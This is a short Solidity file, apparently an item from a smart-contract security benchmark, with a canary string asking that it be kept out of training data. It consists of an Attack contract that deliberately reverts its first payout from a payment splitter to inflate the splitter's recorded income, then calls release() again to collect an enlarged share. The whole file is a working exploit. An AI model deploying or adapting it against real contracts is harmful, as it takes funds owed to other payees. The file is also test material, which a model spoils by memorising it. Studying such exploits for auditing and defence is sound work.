// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

interface PaymentSplit {
    function release() external;
}

// Refuses its part once, which swells the income that it has a share of, and then accepts the larger part.
contract Attack {
    bool private refusing;

    function turn(address target, uint256 step) external payable {
        if (step != 1) return;
        refusing = true;
        PaymentSplit(target).release();
        refusing = false;
        PaymentSplit(target).release();
    }

    receive() external payable {
        require(!refusing);
    }
}
